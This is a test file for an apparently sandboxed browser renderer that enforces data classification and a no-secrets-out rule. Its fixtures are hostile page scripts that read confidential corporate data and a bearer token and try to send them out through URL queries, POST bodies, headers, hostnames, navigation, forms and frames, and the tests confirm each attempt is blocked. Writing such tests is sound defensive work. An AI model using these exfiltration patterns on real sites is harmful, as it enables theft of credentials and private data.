import { describe, expect, test } from "vitest";
import { article, redirect } from "../support/servers.js";
import { app, forAnyOrigin, setupRendering } from "./browser-support.js";

describe("classified sites", () => {
  const TOKEN = "wiki-token-8f3a91c7";
  const domains = {
    classifications: [{ pattern: "*.corp.test", classification: "CONFIDENTIAL" }],
    headers: [{ pattern: "*.corp.test", headers: { Authorization: `Bearer ${TOKEN}` } }],
  };
  const credentialed = (requests) =>
    requests.filter(({ headers }) => headers.authorization).map(({ method, url }) => `${method} ${url}`);

  test("what a public page reads there raises the result, and cannot be passed on", async () => {
    const { render, sent, requests, lookups } = await setupRendering({
      domains,
      routes: {
        "/": app(`const pay = await (await fetch("https://wiki.corp.test/pay")).text(); say(pay);
          await attempt("url", "/out?" + pay); await attempt("body", "/out", { method: "POST", body: pay });
          await attempt("name", "https://" + pay + ".test/"); location = "/out?" + pay;`),
        "/pay": forAnyOrigin("payroll"),
      },
    });
    const result = await render("https://site.test/");
    expect(result).toMatchObject({
      taint: "CONFIDENTIAL",
      data: { classification: "CONFIDENTIAL", url: "https://site.test/" },
    });
    expect(result.text).toMatch(/3 by no-write-down.*payroll.*url failed.*body failed.*name failed/s);
    expect(result.text).toContain("tried to move to another address, and was stopped by no-write-down");
    expect(sent()).toEqual(["GET https://site.test/", "GET https://wiki.corp.test/pay"]);
    expect(lookups).not.toContain("payroll.test");
    expect(credentialed(requests)).toEqual([]);
  });

  test.each([
    ["script", '<script src="https://vault.corp.test/part"></script>'],
    ["style sheet", '<link rel="stylesheet" href="https://vault.corp.test/part">'],
    ["frame", '<iframe src="https://vault.corp.test/part"></iframe>'],
  ])("the result takes the highest level of all that loaded, here a %s", async (_name, html) => {
    const vault = { pattern: "vault.corp.test", classification: "RESTRICTED" };
    const { render } = await setupRendering({
      domains: { classifications: [vault, ...domains.classifications] },
      routes: { "/": app("", html), "/part": "" },
    });
    expect(await render("https://wiki.corp.test/")).toMatchObject({
      taint: "RESTRICTED",
      data: { classification: "RESTRICTED" },
    });
  });

  test("a public page cannot write there, or borrow credentials by a frame, a form or a move", async () => {
    const { render, sent, requests } = await setupRendering({
      domains,
      routes: {
        "site.test/": app(
          `await attempt("post", "https://wiki.corp.test/edit", { method: "POST", body: "x", mode: "no-cors" });
          await attempt("delete", "/own", { method: "DELETE" }); document.forms[0].submit();
          const frame = Object.assign(document.createElement("iframe"), { src: "https://wiki.corp.test/framed" });
          frame.onload = () => { location = "https://wiki.corp.test/moved" }; await new Promise(() => setTimeout(() => document.body.append(frame), 200));`,
          '<form method="post" action="https://wiki.corp.test/edit"></form>',
        ),
        "/short": redirect("https://wiki.corp.test/moved"),
        "/framed": article("Framed"),
        "/moved": app(`await attempt("edit", "/edit", { method: "POST" }); await attempt("read", "/read")`),
      },
    });
    expect((await render("https://site.test/")).data.url).toBe("https://wiki.corp.test/moved");
    expect(sent().filter((line) => !line.startsWith("GET"))).toEqual([]);
    expect(sent()).toContain("GET https://wiki.corp.test/framed");
    expect(credentialed(requests)).toEqual([]);
  });

  test("a public redirect lends the page that it leads to no more than a plain fetch would", async () => {
    const { render, requests } = await setupRendering({
      domains,
      routes: {
        "/short": redirect("https://wiki.corp.test/"),
        "/": app(`await attempt("edit", "/edit", { method: "POST" }); await attempt("read", "/read")`),
      },
    });
    expect((await render("https://site.test/short")).text).toMatch(/edit failed.*read gave/s);
    expect(credentialed(requests)).toEqual(["GET https://wiki.corp.test/"]);
  });

  test("their own pages have the credentials, and load nothing public", async () => {
    const { render, sent, requests } = await setupRendering({
      domains,
      routes: {
        "/": app(
          `await attempt("query", "https://api.corp.test/query", { method: "POST", body: "q" })`,
          '<script src="https://site.test/cdn.js"></script><iframe src="https://site.test/ad"></iframe>',
        ),
        "/query": forAnyOrigin("salaries"),
      },
    });
    expect((await render("https://wiki.corp.test/")).text).toContain("query gave salaries");
    expect(credentialed(requests)).toEqual(["GET https://wiki.corp.test/", "POST https://api.corp.test/query"]);
    expect(sent()).toHaveLength(2);
  });

  test("a page with credentials takes in no stranger's frame, even when it is public", async () => {
    const { render, sent } = await setupRendering({
      domains: { headers: domains.headers },
      routes: { "/": app("", '<iframe src="https://site.test/ad"></iframe>') },
    });
    expect((await render("https://wiki.corp.test/")).text).toContain("1 by page-credentials");
    expect(sent()).toHaveLength(1);
  });

  test("a secret, or what a rule forbids, leaves in no body or header", async () => {
    const { render, sent, audit } = await setupRendering({
      domains,
      policy: {
        rules: [{ hook: "PRE_TOOL_CALL", conditions: [{ content_matches: "Project Heron" }], action: "BLOCK" }],
      },
      routes: {
        "/": app(`await attempt("body", "/out", { method: "POST", body: btoa("${TOKEN}") });
          await attempt("header", "/out", { headers: { "x-note": "${TOKEN}" } });
          await attempt("method", "/out", { method: "${TOKEN}" });
          await attempt("rule", "/out", { method: "POST", body: new URLSearchParams({ q: "Project Heron" }) })`),
      },
    });
    expect((await render("https://site.test/")).text).toMatch(
      /2 by no-secrets-out.*body failed.*header failed.*rule failed/s,
    );
    expect((await render(`https://site.test/#/${TOKEN}`)).error.rule).toBe("no-secrets-out");
    expect(sent()).toEqual(["GET https://site.test/"]);
    expect(JSON.stringify(await audit()).toLowerCase()).not.toContain(TOKEN);
  });
});
